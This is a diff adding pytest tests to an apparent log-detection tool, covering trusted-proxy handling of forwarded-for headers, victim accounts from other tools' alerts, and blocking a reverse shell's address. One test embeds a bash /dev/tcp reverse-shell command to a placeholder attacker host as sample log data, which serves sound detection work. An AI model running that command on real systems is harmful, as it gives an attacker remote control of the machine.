@@ -4,8 +4,8 @@ import json
 
 import pytest
 
-from tests.detect.test_other_tools import eve
-from tests.logs import ATTACKER, at, guesses, request, ssh, sudo, syslog
+from tests.detect.test_other_tools import ecs, eve
+from tests.logs import ATTACKER, INJECTION, at, guesses, request, ssh, sudo, syslog
 from tests.rig import shipped
 
 FORGED = "8.8.8.8"
@@ -78,6 +78,37 @@ def test_named_proxies_are_believed_and_no_others(scan, monkeypatch, chain, clie
     monkeypatch.setenv("LOGWARDEN_TRUSTED_PROXIES", '["198.51.100.0/24", "10.0.0.1"]')
 
     assert scan([request(address=chain)]).verdicts[0]["fields"]["source.ip"] == client
+
+
+@pytest.mark.parametrize(
+    "record",
+    [
+        request(INJECTION, address="10.0.0.1") + f' "{FORGED}, {ATTACKER}"',
+        {"remote_addr": "10.0.0.1", "http_x_forwarded_for": ATTACKER, "request_uri": INJECTION},
+    ],
+)
+def test_a_header_beside_the_address_is_believed_only_from_a_named_proxy(scan, monkeypatch, record):
+    indicators, actions, victims = only_incident(scan([record]))
+    assert (indicators, victims) == ([], []) and "trusted_proxies" in actions
+
+    monkeypatch.setenv("LOGWARDEN_TRUSTED_PROXIES", '["10.0.0.1"]')
+
+    assert only_incident(scan([record]))[0] == [ATTACKER]
+
+
+def test_a_reverse_shells_address_is_blocked(scan):
+    assert only_incident(scan([sudo(f"bash -i >& /dev/tcp/{ATTACKER}/4444 0>&1")]))[0] == [ATTACKER]
+
+
+def test_an_account_that_another_tool_reports_is_the_victim(scan):
+    alert = ecs("acme.identity", 73, user={"name": "dina"}, source={"ip": ATTACKER})
+
+    indicators, actions, victims = only_incident(scan([alert]))
+
+    assert (indicators, victims) == (
+        [ATTACKER],
+        ["dina"],
+    ) and "sessions and keys of dina" in actions
 
 
 def test_spellings_of_one_address_are_counted_together(scan):
